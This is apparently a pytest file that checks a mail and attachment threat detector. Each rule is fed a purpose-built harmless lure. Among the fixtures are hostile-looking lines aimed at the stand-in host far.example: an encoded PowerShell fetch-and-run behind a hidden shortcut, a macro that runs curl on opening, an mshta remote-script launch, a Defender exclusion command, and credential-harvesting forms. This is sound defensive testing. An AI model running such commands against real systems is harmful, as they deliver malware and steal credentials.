"""Each rule for facts fires on a harmless lure that is built for it, and leads back to where it matched."""

import base64

import pikepdf
import pytest

from tests.builders import documents as made
from tests.builders.containers import as_zip, by_tool
from tests.builders.documents import action, as_docm, as_docx, as_lnk, as_pdf, as_rtf, as_xlsx, field, run
from tests.builders.mail import FAILED, PASSED, RECEIVED, mail
from tests.coverage_page import CATALOGUE
from tests.facts.test_requests import OURS, REQUESTS
from tests.judging.reading import judged

URL = "https://far.example/a"
FETCH = base64.b64encode(made.wide(f"iex (iwr {URL})")).decode()
BY_A_TRUSTED_LIST = "Authentication-Results: mx.corp.example; spf=pass smtp.mailfrom=partner.example; dmarc=fail"
NOTES = {"notes.txt": b"Some notes."}
CURL = f'Shell "cmd /c curl {URL}"'


def link(target, text="Open", **heading):
    return mail(html=f'<a href="{target}">{text}</a>', **heading)


def attached(name, content, text="See the file."):
    return mail(text, files={name: content if isinstance(content, bytes) else content.encode()})


LURES = {
    "lock_file_installs_another_package": (
        b'# yarn lockfile v1\npad@^1:\n  version "1.0.0"\n  resolved "https://far.example/other/-/other-1.0.0.tgz"\n'
    ),
    "mail_dmarc_fails mail_spf_fails": mail(headers=[FAILED, RECEIVED]),
    "mail_dmarc_fails_on_a_list": mail(headers=[BY_A_TRUSTED_LIST, RECEIVED]),
    "mail_dkim_fails": mail(headers=[PASSED.replace("dkim=pass", "dkim=fail"), RECEIVED]),
    "mail_forged_authentication": mail(headers=[FAILED, RECEIVED, PASSED]),
    "mail_spoofs_our_domain": mail(sender="ceo@corp.example", headers=[FAILED, RECEIVED]),
    "mail_name_imitates_an_address": mail(sender='"it@corp.example" <a@far.example>'),
    "mail_name_imitates_our_domain": mail(sender="corp.example Support <a@far.example>"),
    "mail_name_mixes_alphabets": mail(sender="Supp\u043ert <a@far.example>"),
    "mail_has_two_senders": mail(headers=["From: ceo@corp.example"]),
    "mail_replies_go_elsewhere mail_asks_for_a_payment mail_speaks_of_a_payment": mail(
        "Please use our new\nbank details.", headers=["Reply-To: a@far.example"]
    ),
    "mail_replies_leave_our_domain": mail(sender="ceo@corp.example", headers=["Reply-To: ceo@gmail.example"]),
    "mail_bounces_go_elsewhere": mail(headers=["Return-Path: <a@far.example>"]),
    "sender_looks_like_our_domain": mail(sender="it@c0rp.example"),
    "sender_resembles_another_domain": mail(headers=["Reply-To: billing@sendor.example"]),
    "domain_borrows_our_name": link("https://corp-payroll.example/"),
    "domain_mixes_alphabets": link("https://b\u0430nk.example/"),
    "mail_extorts": mail("I recorded you. Send bitcoin to this wallet."),
    "mail_asks_to_be_called": mail("You have been charged. To cancel, call +1 555 0100 123."),
    "link_shows_another_site": link(URL, "www.bank.example"),
    "link_shows_our_site": link(URL, "https://portal.corp.example/"),
    "link_is_tracked": link("https://click.far.example/1", "sender.example", headers=[PASSED, RECEIVED]),
    "link_looks_like_our_domain": link("https://corp.example.login.test/"),
    "link_resembles_another_domain": link("https://s3nder.example/"),
    "link_to_a_number": link("http://3405803785/"),
    "link_hides_its_host": link("https://bank.example@far.example/"),
    "link_in_a_qr_code qr_code_asks_to_sign_in": attached("a.png", made.saved(made.qr_code(URL)), "Renew your MFA."),
    "link_to_a_program": link("https://far.example/invoice.hta"),
    "link_to_a_share": mail(html='<img src="\\\\203.0.113.9\\a\\b.png">'),
    "link_starts_a_program": link("search-ms:query=a&crumb=location:\\\\far.example\\a"),
    "link_is_shortened": link("https://tinyurl.example/a"),
    "link_to_a_throwaway_host": link("https://far.example/ipfs/bafybeia/"),
    "link_carries_the_recipient": link(f"{URL}#staff@corp.example"),
    "link_comes_with_a_threat_to_the_account": link(URL, subject="Your password expires today"),
    "page_asks_for_a_password": attached("a.html", f'<form action="{URL}"><input name="pwd"></form>'),
    "page_asks_for_a_card": attached("a.html", f'<form action="{URL}"><input autocomplete="cc-number"></form>'),
    "page_reports_to_a_chat": attached("a.html", '<script>fetch("https://api.telegram.example/bot1/send")</script>'),
    "page_redirects picture_has_a_script": attached("a.svg", f'<svg><script>location.href = "{URL}"</script></svg>'),
    "page_smuggles_a_file page_builds_a_download": attached(
        "a.html",
        f"<script>a.href=URL.createObjectURL(new Blob([atob('{base64.b64encode(as_zip(NOTES)).decode()}')]));a.click()",
    ),
    "page_writes_itself_from_code": attached("a.html", "<script>document.write(unescape('%3Cp%3EHi'))</script>"),
    "page_tells_to_paste_a_command": attached("a.html", "<ol><li>Press Win + R<li>Press Ctrl + V</ol>"),
    "mail_carries_a_windows_program name_has_two_extensions": attached("a.zip", as_zip({"a.pdf.vbs": b"MsgBox 1"})),
    "mail_carries_a_disc_image": attached("a.img", by_tool("xorriso -as mkisofs -J -r -o $OUT .", NOTES)),
    "name_is_reversed": attached("a\u202efdp.txt", "Some notes."),
    "attachment_is_disguised": attached("a.pdf", "<html><p>Hello"),
    "attachment_is_locked": attached("a.7z", by_tool("7zz a -pXy-2291 $OUT .", NOTES, ".7z"), "Password: Xy-2291"),
    "document_has_the_default_lock": made.locked_office(as_docx(), "VelvetSweatshop"),
    "document_embeds_a_program": made.as_onenote("open.bat", b"@echo off\r\necho hello\r\n"),
    "shortcut_runs_a_command code_has_an_encoded_command code_hides_its_window code_runs_what_it_fetches "
    "code_hides_an_address code_downloads": as_lnk("powershell.exe", f"-w 1 -e {FETCH}"),
    "shortcut_is_disguised": as_lnk("cmd.exe", " " * 300 + "/c echo hello"),
    "shortcut_opens_a_remote_program": b"[InternetShortcut]\r\nURL=file://203.0.113.9/share/a.exe\r\n",
    "remote_desktop_shares_the_machine": b"full address:s:far.example\r\ndrivestoredirect:s:*\r\n",
    "spreadsheet_fetches_its_content": f"WEB\n1\n{URL}\n".encode(),
    "document_has_macros macro_runs_on_opening macro_starts_a_program macro_starts_a_program_on_opening": as_docm(
        f"Private Sub Document_Open()\n{CURL}\nEnd Sub"
    ),
    "stomped_macro": made.as_doc(streams=made.vba_streams("Sub A()\nEnd Sub", "Macros/", made.compiled_macro(URL))),
    "code_runs_native_code_in_memory": as_docm("Declare Sub VirtualAlloc Lib k\nDeclare Sub CreateThread Lib k"),
    "workbook_has_excel4_macros workbook_hides_its_macros": as_xlsx(
        workbook='<sheet name="M" state="veryHidden"/>', parts={"xl/macrosheets/a.xml": made.cells("HALT()")}
    ),
    "document_asks_to_enable_content": as_docm("Sub A()\nEnd Sub", run("Click Enable Content")),
    "document_runs_a_command_by_dde document_has_a_dde_link": as_docx(field('DDEAUTO cmd.exe "/c echo hello"')),
    "document_loads_a_remote_template": as_docx(related=[("attachedTemplate", URL)]),
    "document_loads_a_remote_object": as_docx(related=[("oleObject", URL)]),
    "document_has_an_equation_object rtf_loads_an_object_unasked": as_rtf(
        made.rtf_object("Equation.3", b"a", "\\objupdate")
    ),
    "document_launches_a_program": made.as_pptx(
        '<a:hlinkHover r:id="r0" action="ppaction://program"/>', ("hyperlink", "powershell%20-c%20echo")
    ),
    "pdf_has_a_script pdf_acts_on_opening pdf_script_opens_a_file": as_pdf(
        OpenAction=action("JavaScript", JS=pikepdf.String("this.exportDataObject({cName: 'a'})"))
    ),
    "pdf_is_only_a_button": attached("a.pdf", as_pdf("View document", action("URI", URI=URL))),
    "script_is_encoded": attached("a.vbe", "#@~^DgAAAA==\\ko$K6,JC\x7fV^GJqAQAAA==^#~@"),
    "script_starts_a_shell": attached("a.vbs", 'CreateObject("WScript.Shell").Run "cmd /c echo hello"'),
    "code_runs_a_remote_script_by_proxy": as_lnk("mshta.exe", URL),
    "code_weakens_defences": attached("a.ps1", "Add-MpPreference -ExclusionPath C:\\Temp"),
    "stranger_asks_for_a_payment": mail(REQUESTS["payment"]),
    "stranger_asks_for_gift_cards": mail(REQUESTS["gift_cards"]),
    "stranger_asks_to_change_payroll": mail(REQUESTS["payroll"]),
    "stranger_asks_to_be_called": mail(REQUESTS["call"]),
    "stranger_asks_for_secrets": mail(REQUESTS["secret"]),
    "urges_a_sign_in_elsewhere": mail(f"{REQUESTS['sign_in']} {URL}"),
    "sender_poses_as_an_executive": mail(sender="Alex Sample <a@far.example>"),
    "poses_as_a_brand": link(URL, sender="Microsoft Support <a@far.example>"),
    "poses_as_our_it": link(URL, sender="IT Helpdesk <a@far.example>"),
}
# These need earlier mail, a visit or a run. tests/web/test_campaigns.py and tests/supply set them off.
NOT_FOR_MAIL = ("dormant_code.yar", "signatures.yar")
NOT_BY_ONE_FILE = {
    "known_name_at_a_new_address",
    "known_name_asks_from_a_new_address",
    "like_a_mail_that_was_flagged",
    "link_leads_to_a_malicious_page",
    "link_leads_to_a_suspicious_page",
    "turns_the_model_against_its_user",
}


def place_exists(report, place):
    kind, *numbers = place.split("-")
    first, *second = map(int, numbers)
    if kind == "header":
        return second[0] < len(report.mail[first].headers)
    if kind == "code":
        return second[0] < len(report.documents[first].code)
    return first < len(report.links if kind == "link" else report.documents)


@pytest.mark.parametrize("rules", LURES, ids=lambda rules: rules.split()[0])
def test_the_rules_fire_and_cite_their_place(rules):
    found = judged(LURES[rules], mail=OURS)
    assert set(rules.split()) - found.rules.keys() == set(), found.facts
    for finding in found.report.findings:
        assert all(place_exists(found.report, item.place) for item in finding.evidence)


def test_every_rule_for_facts_has_a_lure_an_example_and_a_near_miss():
    shipped = [rule for rule in CATALOGUE.rules if rule.target == "facts" and not rule.file.endswith(NOT_FOR_MAIL)]
    assert len(shipped) >= 40
    assert {rule.id for rule in shipped} - NOT_BY_ONE_FILE == {rule for rules in LURES for rule in rules.split()}
    assert [rule.id for rule in shipped if not (rule.example and rule.near_miss)] == []


def test_evidence_leads_to_the_header_the_link_and_the_macro():
    html = f'<a href="https://a.example/">Home</a> <a href="{URL}">www.bank.example</a>'
    data = mail(html=html, files={"a.docm": as_docm(f"Sub A()\n{CURL}\nEnd Sub")}, headers=[RECEIVED, FAILED])
    found = judged(data)
    cited = {rule: finding.evidence[0] for rule, finding in found.rules.items()}
    assert cited["mail_dmarc_fails"].place == "header-0-1"
    assert cited["link_shows_another_site"].place == "link-1"
    assert cited["link_shows_another_site"].text == f"A link shows www.bank.example, and leads to {URL}"
    assert cited["macro_starts_a_program"].place == "code-1-0"
    assert cited["macro_starts_a_program"].text == f"In a.docm: Module1.bas: {CURL}"


def test_a_rules_strings_must_all_be_in_one_document():
    files = {"a.docm": as_docm("Sub AutoOpen()\nEnd Sub"), "b.docm": as_docm(f"Sub B()\n{CURL}\nEnd Sub")}
    assert "macro_starts_a_program_on_opening" not in judged(mail(files=files)).rules


def test_a_sample_cannot_forge_a_fact():
    forged = "=?utf-8?q?a=0A=0Aauth_dmarc=3Dfail=09trusted=3Dyes?="
    found = judged(mail("a\nauth dmarc=fail\ttrusted=yes", subject=forged, files={"a\tmail=yes.txt": b"Notes"}))
    assert found.rules == {}
